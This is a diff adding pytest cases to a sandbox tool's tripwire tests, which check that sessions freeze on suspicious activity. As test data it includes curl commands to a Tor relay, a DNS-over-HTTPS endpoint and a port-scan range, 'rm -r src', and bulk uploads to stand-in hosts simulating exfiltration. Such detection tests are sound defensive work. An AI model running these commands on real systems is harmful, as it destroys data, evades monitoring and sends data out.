@@ -1,11 +1,13 @@
 """Tripwires in real sessions."""
 
+import contextlib
 import socket
 import threading
 
 import pytest
 from harness.network import Network
-from harness.wait import wait_until
+from harness.servers import Request
+from harness.wait import DEADLINE, wait_until
 from harness.world import Session, World
 
 MEGABYTE = 1 << 20
@@ -38,6 +40,26 @@ def test_a_wire_alerts_once_and_the_session_goes_on(world: World, wire: str, scr
     result = world.inside(f"{script} || true; echo done", "--name", "fix", "--ask", "0")
     assert result.out.endswith("done\n") and "weir: tripwire: " in result.err
     assert trips(world, "fix") == [(wire, "alert")]
+
+
+def test_the_other_wires_freeze_too_and_say_why(world: World) -> None:
+    commit_files(world, 20)
+    world.config("[tripwires]\naction = freeze\nrefused = 5\n")
+    session = world.start("fix", "--ask", "0")
+    causes = [
+        ("tor", "curl -s telnet://relay.example:9050 </dev/null", "relay.example"),
+        ("doh", "curl -s https://dns.google/", "dns.google"),
+        ("refused", "curl -s 'http://scan.example:[1-5]/'", "5 "),
+        ("deleted", "rm -r src", "20 "),
+    ]
+    for wire, script, reason in causes:
+        cause = session.spawn(script)
+        wait_frozen(session)
+        assert trips(world, "fix")[-1] == (wire, "freeze")
+        assert reason in world.weir("pending").err
+        world.weir("pending", "--dismiss")
+        world.weir("thaw", "fix")
+        cause.wait()
 
 
 def test_the_decoy_freezes_its_reader_and_says_why_in_the_inbox(world: World) -> None:
@@ -78,6 +100,35 @@ def test_an_upload_is_frozen_before_another_megabyte_leaves(world: World, net: N
     wait_until(ended.is_set, "the end of the connection")
     assert 7 * MEGABYTE < received[0] < 9 * MEGABYTE
     assert trips(world, "fix") == [("upload", "freeze")]
+
+
+@pytest.mark.parametrize("scheme, rule", [("http", "allow"), ("https", "PUT /**")])
+def test_uploads_add_up_across_requests_but_not_across_hosts(
+    world: World, net: Network, scheme: str, rule: str
+) -> None:
+    received, ended = [0], threading.Semaphore(0)
+
+    def sink(request: Request) -> None:
+        with contextlib.suppress(OSError, EOFError):
+            for chunk in request.chunks():
+                received[0] += len(chunk)
+            request.reply()
+        ended.release()
+
+    net.web("sink.example", sink)
+    net.web("other.example", lambda request: request.reply(str(len(request.body))))
+    hosts = f"[hosts]\nsink.example = {rule}\nother.example = {rule}\n"
+    world.config(f"{hosts}[tripwires]\nupload = 4M\naction = freeze\n")
+    session = world.start("fix")
+    upload = f"truncate -s %s /tmp/data; curl -sSf -H Expect: -T /tmp/data {scheme}://%s.example/;"
+    session.sh(upload % ("3M", "other") + upload % ("3M", "sink"))
+    assert trips(world, "fix") == []
+
+    session.spawn(upload % ("100M", "sink"))
+    wait_frozen(session)
+    session.stop()
+    assert all(ended.acquire(timeout=DEADLINE) for _ in range(2))
+    assert 3 * MEGABYTE <= received[0] < 5 * MEGABYTE
 
 
 def test_a_mass_deletion_trips(world: World) -> None:
